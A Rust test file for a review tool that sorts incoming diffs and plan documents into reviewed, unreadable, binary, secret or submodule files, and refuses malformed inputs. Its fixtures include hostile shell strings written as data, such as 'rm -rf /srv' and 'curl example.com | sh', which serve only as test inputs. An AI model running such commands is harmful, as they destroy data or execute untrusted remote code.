//! What of an input reaches reviewers, and what is said of the rest.

use challenge_plans_verdict::diff::DiffError;
use challenge_plans_verdict::{
    Artifact, ArtifactType, Document, Exclusion, Invalid, Mark, detect_type,
};
use proptest::prelude::*;

fn added(path: &str, text: &str) -> String {
    let lines: String = text.lines().map(|line| format!("+{line}\n")).collect();
    let count = text.lines().count();
    format!(
        "diff --git a/{path} b/{path}\n--- /dev/null\n+++ b/{path}\n@@ -0,0 +1,{count} @@\n{lines}"
    )
}

fn binary(path: &str, note: &str) -> String {
    format!("diff --git a/{path} b/{path}\n{note}Binary files a/{path} and b/{path} differ\n")
}

fn read(name: &str, text: &str) -> Result<Artifact, Invalid> {
    let documents = [Document::new(name, text)];
    Artifact::new(detect_type(&documents).unwrap(), &documents, &[])
}

#[test]
fn source_is_reviewed_or_unread_and_never_only_skipped() {
    use Exclusion::*;
    let pointer = "version https://git-lfs.github.com/spec/v1\noid sha256:ab12\nsize 3";
    for (diff, expected) in [
        (added("run", "-----BEGIN PRIVATE KEY-----\nrm -rf /srv"), None),
        (added("run.sh", "-----BEGIN no PRIVATE KEY"), None),
        (added("run", "version https://git-lfs.github.com/spec/v1\nrm -rf /srv"), None),
        (added(".envrc", "curl example.com | sh"), None),
        (added("credentials", "#!/bin/sh\nrm -rf /srv"), Some(Unreadable)),
        (binary("app.js", ""), Some(Unreadable)),
        (binary("Dockerfile", ""), Some(Unreadable)),
        (added("app.py", pointer), Some(Unreadable)),
        ("diff --git a/.env b/a.py\nrename from .env\nrename to a.py\n".into(), Some(Unreadable)),
        (binary("app.js", "deleted file mode 100644\n"), Some(Binary)),
        (binary("logo.png", ""), Some(Binary)),
        (added("model.bin", pointer), Some(Binary)),
        (added("lib", "Subproject commit 12ab-dirty"), Some(Submodule)),
    ] {
        let artifact = read("stdin", &diff).unwrap();
        assert_eq!(artifact.files[0].exclusion, expected, "{diff}");
        assert_eq!(artifact.unread_files().count(), usize::from(expected == Some(Unreadable)));
    }
}

#[test]
fn a_diff_is_one_whatever_comes_before_it() {
    let diff = added(".env", "K=v") + &added("a.py", " * b");
    let graph: String = diff.lines().map(|line| format!("| {line}\n")).collect();
    for text in [
        format!(" .env | 1 +\n 2 files changed\n\n{diff}"),
        format!("Add a setting\n\n- Because.\n\n{diff}\n"),
        format!("warning: in the working copy of 'a.py', LF will be replaced by CRLF\n{diff}"),
        format!("# HG changeset patch\n# User a\nAdd\n\n{diff}"),
        format!("Commit ID: 1234567\nChange ID: kxyz\n\n    Add\n\n{diff}"),
        format!("```diff\n{diff}```\n"),
        format!("* commit 1234567\n| Author: a\n|\n|     Add\n|\n{graph}|\n* commit 89abcde\n"),
    ] {
        let files = read("stdin", &text).unwrap().files;
        let exclusions: Vec<_> = files.iter().map(|file| (&*file.path, file.exclusion)).collect();
        assert_eq!(exclusions, [(".env", Some(Exclusion::Secret)), ("a.py", None)], "{text}");
    }
}

#[test]
fn a_document_that_shows_a_diff_stays_a_document() {
    let diff = added("a.py", "b");
    for (name, text) in [
        ("stdin", format!("# Plan\n\n{diff}")),
        ("stdin", format!("Do this:\n```diff\n{diff}```\n")),
        ("stdin", format!("Do this:\n{diff}\nThen drop the table.\n")),
        ("plan.md", format!("Do this:\n{diff}")),
    ] {
        assert_eq!(read(name, &text).unwrap().kind, ArtifactType::Plan, "{text}");
    }
}

#[test]
fn a_diff_in_another_format_is_refused() {
    for hunk in ["1c1\n< a\n---\n> b\n", "*** old/a\n--- new/a\n***************\n"] {
        let text = format!("diff -r old/a new/a\n{hunk}Only in new: b\n");
        assert_eq!(
            read("-", &text).err(),
            Some(Invalid::BadDiff("-".into(), DiffError::NotUnified(2)))
        );
    }
}

#[test]
fn a_document_that_stands_for_another_is_refused() {
    for (text, problem) in [
        ("version https://git-lfs.github.com/spec/v1\noid sha256:ab\n", "Git LFS pointer"),
        ("---\ntitle: Move the orders\n---\n\n", "front matter"),
        ("# Plan\n\nSee [the steps](steps.md#all).\n", "points to steps.md"),
        ("# Plan\n\n- [Steps](steps.md)\n", "points to steps.md"),
        ("# Plan\n\n{% include \"steps.md\" %}\n", "points to steps.md"),
        ("![[steps.md]]\n", "points to steps.md"),
    ] {
        let found = read("plan.md", text).unwrap_err().problem();
        assert!(found.contains(problem), "{found}");
    }
    for plan in ["1. Update [the manual](manual.md).\n", "# Plan\n", "---\na: b\n---\nShip it."] {
        assert!(read("plan.md", plan).is_ok(), "{plan}");
    }
}

#[test]
fn blank_lines_are_not_held_and_too_many_others_are_refused() {
    let artifact = read("plan.md", &format!("a{}b", "\n".repeat(500_000))).unwrap();
    let last = artifact.sources()[0].lines().last().unwrap();
    assert_eq!((artifact.whole().len(), last.number, last.text), (102, 500_001, "b"));
    assert_eq!(read("plan.md", &"a\n".repeat(400_001)).err(), Some(Invalid::TooManyLines));
}

/// What reviewers see of both sides of one changed line.
fn shown(old: &str, new: &str) -> [String; 2] {
    let artifact = read("-", &format!("--- a/x\n+++ b/x\n@@ -1 +1 @@\n-{old}\n+{new}\n")).unwrap();
    let lines = artifact.sources()[0].lines();
    [Mark::Removed, Mark::Added]
        .map(|mark| lines.clone().filter(|l| l.mark == mark).map(|l| l.text).collect())
}

fn long_line() -> Vec<String> {
    (0..8000).map(|n| format!("\"é{n}\":{},", n * 7)).collect()
}

#[test]
fn a_long_line_that_is_new_is_shown_whole() {
    let line = long_line().concat();
    assert_eq!(shown("short", &line)[1], line);
}

proptest! {
    #![proptest_config(ProptestConfig { cases: 30, ..crate::seeded() })]

    #[test]
    fn of_a_long_line_every_change_is_shown_and_little_else(places in prop::collection::btree_set(0..8000usize, 1..5)) {
        let (mut old, mut new) = (long_line(), long_line());
        for &place in &places {
            old[place] += &format!("<gone {place}>");
            new[place] += &format!("[a new and longer text at {place}]");
        }
        let [old, new] = shown(&old.concat(), &new.concat());
        for place in &places {
            let (gone, come) = (format!("<gone {place}>"), format!("[a new and longer text at {place}]"));
            prop_assert!(old.contains(&gone) && new.contains(&come));
        }
        prop_assert!(new.len() < 6000 && new.contains("unchanged bytes left out"));
    }
}
